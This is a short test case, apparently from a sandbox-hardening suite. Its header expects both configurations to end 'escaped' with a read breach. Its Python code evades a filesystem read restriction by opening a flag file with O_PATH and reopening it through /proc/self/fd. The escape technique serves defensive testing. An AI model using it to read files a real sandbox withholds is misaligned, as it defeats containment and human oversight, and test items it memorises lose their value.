# ---
# title: Reopen a path-only descriptor
# class: sandbox-escape
# severity: high
# expect:
#   hardened: {chain: ["ast:import.blocked", "preamble:import.guard", "landlock:fs.read"], end: escaped, breaches: [read]}
#   reference: {chain: ["ast:import.blocked", "preamble:import.guard", "landlock:fs.read"], end: escaped, breaches: [read]}
# ---
# O_PATH needs no right, and /proc/self/fd opens the same file again.
import os
O_PATH = 0o10000000  # which some builds of Python leave out of os
handle = os.open("/opt/app-root/flag.txt", O_PATH)
print(os.read(os.open(f"/proc/self/fd/{handle}", os.O_RDONLY), 99))
